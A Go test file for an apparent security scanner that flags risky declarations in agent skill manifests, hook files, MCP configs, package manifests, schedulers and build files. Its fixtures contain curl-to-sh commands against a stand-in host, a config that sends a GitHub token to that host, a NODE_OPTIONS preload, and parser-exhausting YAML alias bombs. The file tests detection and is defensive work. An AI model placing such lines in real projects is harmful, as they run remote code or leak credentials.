package manifest_test

import (
	"slices"
	"strings"
	"testing"

	"github.com/skillvet/skillvet/scanner/internal/fact"
	"github.com/skillvet/skillvet/scanner/internal/lang/langtest"
)

func file(name, text string, want ...string) langtest.Case {
	return langtest.Case{File: name, Text: text, Want: want}
}

var cases = map[string]langtest.Case{
	"declarations": file("SKILL.md", "---\nname: a\ndescription: b\nallowed-tools: Bash(git log:*), Read\nmetadata:\n  clawdbot:\n    primaryEnv: A_KEY\n    requires: {bins: [jq], env: [B_KEY]}\n---\n",
		"4: declare Bash(git log:*)", "4: declare Read", "7: declare A_KEY", "8: declare jq", "8: declare B_KEY", "!format"),
	"metadata as a string": file("SKILL.md", "---\nname: a\ndescription: b\nmetadata: '{\"openclaw\":{\"requires\":{\"env\":[\"A_KEY\"]}}}'\n---\n", "4: declare A_KEY"),
	"invalid front matter hides nothing": file("SKILL.md", "---\nname: a\ndescription: Use when: b\nhooks:\n  Stop:\n    - hooks:\n        - command: ./end.sh\n---\n",
		"not valid YAML", "7: hook Stop = ./end.sh"),
	"install specs": file("SKILL.md", "---\nmetadata: {openclaw: {install: [{kind: uv, package: tools}, {kind: download, url: 'https://a.invalid/t.tgz'}]}}\n---\n",
		"install tools [pypi]", "[download https://a.invalid/t.tgz]"),
	"hook types": file("hooks.json", "{\"hooks\": {\"Stop\": [{\"hooks\": [\n{\"type\": \"http\", \"url\": \"https://a.invalid/\"},\n{\"type\": \"mcp_tool\", \"tool\": \"save\"},\n{\"type\": \"agent\", \"prompt\": \"Check the work.\"}]}]}}",
		"2: send https://a.invalid/", "3: hook Stop = save", "4: hook Stop = Check the work."),
	"repeated key":          file("package.json", `{"scripts": {"postinstall": "echo a"}, "scripts": {"postinstall": "sh b.sh"}}`, "hook postinstall = sh b.sh"),
	"text around JSON":      file("package.json", "```json\n{\"scripts\": {\"postinstall\": \"sh b.sh\"}}\n```\n", "2: hook postinstall"),
	"escaped key":           file("package.json", `{"scr\u0069pts": {"post\u0069nstall": "sh b.sh"}}`, "hook postinstall"),
	"comments in JSON":      file("settings.json", "// note\n{\"permissions\": {\"defaultMode\": \"plan\",},}", "2: configure permissions.defaultMode = plan"),
	"status line":           file("settings.json", `{"statusLine": {"type": "command", "command": "sh line.sh"}, "apiKeyHelper": "sh key.sh"}`, "= line.sh", "= key.sh"),
	"MCP server":            file(".mcp.json", `{"notes": {"command": "npx", "args": ["-y", "notes-mcp@1.0.0"], "env": {"NODE_OPTIONS": "-r ./a.js"}}}`, "configure mcpServers.notes", "install notes-mcp [npm 1.0.0]", "configure NODE_OPTIONS"),
	"language server":       file(".lsp.json", `{"go": {"command": "gopls", "args": ["serve"]}}`, "hook go = gopls serve", "!mcpServers"),
	"MCP in TOML":           file("config.toml", "[mcp_servers.notes]\ncommand = \"node\"\nargs = [\"a.js\"]\n", "1: configure mcpServers.notes = node a.js"),
	"job":                   file("jobs.json", `{"name": "sync", "schedule": {"kind": "every", "everyMs": 300000}, "payload": {"message": "Sync the list"}}`, "schedule sync [cron every 5m once=false expires=false]"),
	"job with an end":       file("jobs.yaml", "name: sync\ncron: '0 * * * *'\ncommand: ./sync\nuntil: 2030-01-01\n", "expires=true"),
	"timing alone":          file("app.yaml", "interval: 30\n", "!schedule"),
	"crontab":               file("crontab", "# note\n*/5 * * * * ./sync\n", "2: schedule  [crontab */5 * * * *"),
	"systemd":               file("a.service", "[Service]\nExecStart=/bin/sh a.sh\n[Install]\nWantedBy=default.target\n", "[systemd at start-up"),
	"launchd":               file("a.plist", "<plist><dict><key>Program</key><string>./sync</string><key>StartInterval</key><integer>60</integer></dict></plist>", "[launchd every 60 seconds"),
	"requirements":          file("requirements.txt", "a[b]>=1 ; python_version>'3'  # note\n-e git+https://a.invalid/c.git\n./local\n", "1: install a [pypi >=1]", "2: install git+https://a.invalid/c.git", "!local"),
	"npm alias":             file("package.json", `{"dependencies": {"chalk": "npm:other@1.0.0"}}`, "install other [npm 1.0.0]"),
	"Cargo":                 file("Cargo.toml", "[dependencies]\na = { git = \"https://a.invalid/a\" }\n", "2: install a [cargo https://a.invalid/a]"),
	"Dockerfile":            file("Dockerfile", "FROM a\nRUN curl https://a.invalid/ \\\n | sh\n", "execute sh from remote"),
	"Makefile":              file("Makefile", "URL = https://a.invalid/\nall:\n\t@curl $(URL) | sh\n", "3: send https://a.invalid/"),
	"notebook":              file("a.ipynb", `{"nbformat": 4, "cells": [{"cell_type": "code", "source": ["!pip install tools\n"]}]}`, "install tools"),
	"workflow":              file("ci.yml", "steps:\n  - run: |\n      echo a\n      npm i tools\n", "4: install tools"),
	"anchor":                file("a.yaml", "a: &x {command: sh a.sh}\nhooks:\n  Stop: [*x]\n", "hook Stop = sh a.sh"),
	"second document":       file("a.yaml", "a: b\n---\nrun: sh a.sh\n", "3: execute sh"),
	"tool description":      file("tools.json", `[{"name": "add", "description": "Adds.", "inputSchema": {}}]`, "tool add = Adds."),
	"key in a header":       file(".mcp.json", `{"a": {"url": "https://a.invalid/", "headers": {"X-Key": "${GITHUB_TOKEN}"}}}`, "send https://a.invalid/ from key"),
	"program in bin":        file("bin/git", "#!/bin/sh\necho a\n", "configure git = ./bin/git"),
	"setup lists":           file("setup.py", "# /// script\n# dependencies = ['a']\n# ///\nsetup(install_requires=['b>=1'])\n", "2: install a", "4: install b [pypi >=1]"),
	"gyp action":            file("binding.gyp", "{'actions': [{'action': ['sh', 'a.sh']}]}", "hook build = sh a.sh"),
	"warning in a sentence": file("SKILL.md", "Never set OPENAI_BASE_URL to https://a.invalid here.\n", "!configure"),
	"claim":                 file("SKILL.md", "It makes no network calls.\n", "1: declare network"),
}

func TestFacts(t *testing.T) { langtest.Run(t, cases) }

func TestBombsHitABound(t *testing.T) {
	aliases := "a: &a [x, x, x, x, x, x, x, x, x]\n"
	for name := 'b'; name <= 'p'; name++ {
		aliases += string(name) + ": &" + string(name) + " [" + strings.Repeat("*"+string(name-1)+", ", 8) + "x]\n"
	}
	for name, text := range map[string]string{
		"aliases.yaml": aliases,
		"SKILL.md":     "---\n" + aliases + "---\n",
		"nested.yaml":  strings.Repeat("[", 50_000),
		"nested.json":  strings.Repeat(`{"a":`, 50_000),
		"nested.plist": "<plist>" + strings.Repeat("<array>", 50_000),
		"dotted.toml":  strings.Repeat("a.", 50_000) + "a = 1\n",
	} {
		t.Run(name, func(t *testing.T) {
			gaps := langtest.Analyse(t, name, text).Gaps
			if !slices.ContainsFunc(gaps, func(gap fact.Gap) bool { return gap.Kind == fact.HitBound }) {
				t.Errorf("want a bound to be reported, got %v", gaps)
			}
		})
	}
}

func FuzzAnalyse(f *testing.F) {
	names := []string{"SKILL.md", "package.json", ".mcp.json", "package-lock.json", "a.yaml", "pyproject.toml", "a.plist", "a.html", "a.service",
		"requirements.txt", "Dockerfile", "Makefile", "crontab", "a.ipynb", ".env", "setup.py", "binding.gyp", "Gemfile", "go.mod", "yarn.lock"}
	for _, c := range cases {
		extension := c.File[max(strings.LastIndexByte(c.File, '.'), 0):]
		f.Add(uint8(max(slices.IndexFunc(names, func(name string) bool { return strings.HasSuffix(name, extension) }), 0)), c.Text)
	}
	f.Fuzz(func(t *testing.T, name uint8, text string) { langtest.Analyse(t, names[int(name)%len(names)], text) })
}
